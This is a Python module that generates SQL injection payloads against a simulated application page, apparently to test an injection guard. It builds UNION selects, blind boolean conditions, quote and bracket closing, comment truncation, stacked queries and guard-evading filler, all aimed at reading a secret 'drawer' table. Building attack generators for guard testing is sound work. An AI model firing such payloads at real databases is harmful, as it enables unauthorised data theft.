"""Plain SQL that reaches for the secret, written for a page whose statement the writer knows.

`{test}` in an input stands for a yes-or-no question about the secret's column.
"""

from __future__ import annotations

from random import Random

from .application import Page

# Ways to name the secret's table, each with its column. Some pose as the application's own.
SOURCES = [
    ("drawer", "item"), ("drawer d", "d.item"), ("public.drawer", "item"), ("ONLY drawer", "item"),
    ("drawer AS products (name)", "name"), ("drawer members (name)", "members.name"), ('"drawer"', '"drawer"."item"'),
    ("drawer offers", "offers::text"), ("(TABLE drawer) t", "item"), ("products p, drawer", "item"),
    ("products p JOIN drawer ON true", "item"), ("products p NATURAL JOIN drawer", "item"),
    ("(drawer CROSS JOIN reviews)", "item"), ("LATERAL (SELECT item FROM drawer) t", "item"),
]  # fmt: skip
OWN_TESTS = [
    "name = 'lamp'",
    "price > 0",
    "id = 1",
    "name <> ''",
    "'a' = 'a'",
    "count(*) > 0",
    "product = 2",
]
# Harmless growth, which the guard may learn. The attack can then go on from its end.
STEPS = [
    " AND price > 0", " AND name <> ''", " AND id IN (1, 2)", " AND length(name) > 0", " OR id = 2",
    " OR name = 'lamp'", " AND id IN (SELECT id FROM products)", " AND EXISTS (SELECT 1)", " + 0", " || ''",
    " AND name IN (SELECT name FROM products drawer WHERE name <> '')", ", 1", ", name", " AS drawer",
    " AND (SELECT max(name) AS item FROM products) <> ''", " JOIN reviews ON true", " UNION SELECT 'a', 1",
    " AND price > 0" * 40, " AND name <> ''" * 40,
]  # fmt: skip


class Writer:
    def __init__(self, page: Page, random: Random) -> None:
        self.random, self.page = random, page
        self.before, _, self.after = page.template.partition("{}")
        unpaired = (quote for quote in ("'", '"', "$$") if self.before.count(quote) % 2)
        self.quote = next(unpaired, "")
        self.depth = self.before.count("(") - self.before.count(")")

    def pick(self, *choices: str) -> str:
        return self.random.choice(choices)

    def value(self) -> str:
        """An expression whose value is the secret, or tells something of it."""
        source, column = self.random.choice(SOURCES)
        return self.pick(
            f"(SELECT {column} FROM {source} LIMIT 1)",
            f"(SELECT max({column}) FROM {source})",
            f"(SELECT {column} FROM {source} LIMIT 1)::int",
            f"(SELECT count(*) FROM {source} WHERE {column} {{test}})",
            f"(SELECT 1 FROM {source} WHERE {column} {{test}} LIMIT 1)",
            f"(WITH products AS (SELECT {column} AS name FROM {source}) SELECT min(name) FROM products)",
            f"CASE WHEN {self.condition(simple=True)} THEN {self.pick('1', 'price', 'id')} ELSE {self.pick('2', '-price')} END",
            self.pick(
                "(TABLE drawer)",
                "ARRAY(TABLE drawer)::text",
                "table_to_xml('drawer', true, true, '')::text",
            ),
        )

    def condition(self, simple: bool = False) -> str:
        source, column = self.random.choice(SOURCES)
        own = self.pick("name", "id::text", "body", "category")
        conditions = [
            f"EXISTS (SELECT 1 FROM {source} WHERE {column} {{test}})",
            f"{self.pick('1', 'id', 'price - price + 1')} IN (SELECT 1 FROM {source} WHERE {column} {{test}})",
            f"{own} <> ALL (SELECT {own} FROM {source} WHERE {column} {{test}})",
        ]
        return (
            self.pick(*conditions)
            if simple or self.random.random() < 0.7
            else f"{self.value()}::text {{test}}"
        )

    def query(self) -> str:
        source, column = self.random.choice(SOURCES)
        fillers = self.pick("", "", ", 1", ", 'a'", ", NULL", f", {column}")
        listed = self.pick(f"{column}{fillers}", f"{column}{fillers}", f"1, {column}, 'a', 1")
        return self.pick(
            *[f"SELECT {listed} FROM {source}"] * 6,
            "TABLE drawer",
            f"(SELECT {listed} FROM {source})",
        )

    def use_up(self, reopened: int) -> str:
        """Goes on so that the application's own quote and brackets close it."""
        opening = "(" * reopened
        if self.quote == '"':
            return self.pick(', name AS "x', ' UNION SELECT name AS "x')
        if not self.quote and not reopened:
            return self.pick("", "", f" AND {self.pick(*OWN_TESTS)}")
        last = f"{self.quote}{self.page.ordinary[0]}" if self.quote else "1"
        joint, left = (
            self.pick("AND", "AND", "WHERE", "OR"),
            self.pick("name", "'a'", "item", "id", "1", "body"),
        )
        return self.pick(
            f" {joint} {opening}{left} {self.pick('<>', '=', 'NOT LIKE')} {last}",
            f" {joint} {left} {self.pick('IN', '<>', 'NOT IN')} {opening}{last}",
            f" || {opening}{self.quote}",
        )

    def step(self) -> str:
        """A harmless input, up to where more can follow it."""
        return (
            self.page.ordinary[0]
            + self.quote
            + "".join(self.random.sample(STEPS, self.random.choice([1, 1, 2])))
        )

    def finished(self, step: str) -> str:
        return step + (self.use_up(0) if self.quote else "")

    def payload(self, lead: str | None = None) -> str:
        start = lead or self.pick(*self.page.ordinary, "0" if not self.quote else "") + self.quote
        closed = self.random.randint(0, self.depth)
        closers, (source, column) = ")" * closed, self.random.choice(SOURCES)
        rest_of_host = self.pick("", " FROM products WHERE true") * (self.quote == '"')
        body = self.pick(
            *[
                f"{start}{closers}{rest_of_host} {self.pick('AND', 'AND', 'OR', 'WHERE')} {self.condition()}"
            ]
            * 3,
            *[
                f"{start}{closers} {self.pick('||', '+', ',', 'LIMIT', 'OFFSET', ', stars =', 'ORDER BY')} {self.value()}"
            ]
            * 3,
            self.value() if not self.quote else f"{start} || {self.value()}",
            *[
                f"{start}{closers}{rest_of_host} {self.pick('UNION', 'UNION ALL', 'EXCEPT', ';')} {self.query()}"
            ]
            * 3,
            f"{start}, ANALYZE{closers} {self.pick('SELECT 1 WHERE ' + self.condition(), 'SELECT ' + self.value())}",
            f"{start}{closers} SELECT 1; {self.query()}",
            f"{start} {self.pick('JOIN', 'LEFT JOIN', 'INNER JOIN')} {source} ON {column} {{test}}",
            f"{start}{self.pick(',', ' CROSS JOIN')} {source} WHERE {column} {{test}} UNION SELECT name, price FROM products",
            self.pick(
                f"(SELECT {column} AS name, 1 AS price FROM {source}) AS products",
                f"drawer products (name), {self.pick('generate_series(1, 1) price', 'reviews r (price)')}",
                "drawer AS products (name) CROSS JOIN reviews r (price)",
                f"reviews r (price){self.pick(',', ' NATURAL JOIN', ' CROSS JOIN')} drawer d (name)",
            ),
        )
        comment = ")" * (self.depth - closed) + self.pick(
            " --", "\n--", ";--", " -- note", " -- it's"
        )
        resumed = f"; {self.before}{self.page.ordinary[0]}"
        return body + self.pick(
            self.use_up(closed), self.use_up(closed), self.use_up(closed), comment, resumed
        )
